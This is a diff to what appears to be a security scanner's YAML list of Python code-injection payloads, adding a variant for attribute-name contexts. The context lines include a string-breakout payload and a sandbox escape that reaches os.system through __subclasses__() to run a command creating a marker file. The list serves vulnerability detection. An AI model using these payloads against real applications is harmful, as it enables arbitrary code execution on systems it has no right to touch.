@@ -20,6 +20,8 @@ variants:
   - id: in-double
     core: true
     value: '"+str(open(''{{mark}}'',''w''))+"'
+  - id: after-name # for the name of an attribute
+    value: "a if 0 else open('{{mark}}','w')"
   - id: no-builtins
     core: true
     value: "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_wrap_close'][0].__init__.__globals__['system']('touch {{mark}}')"
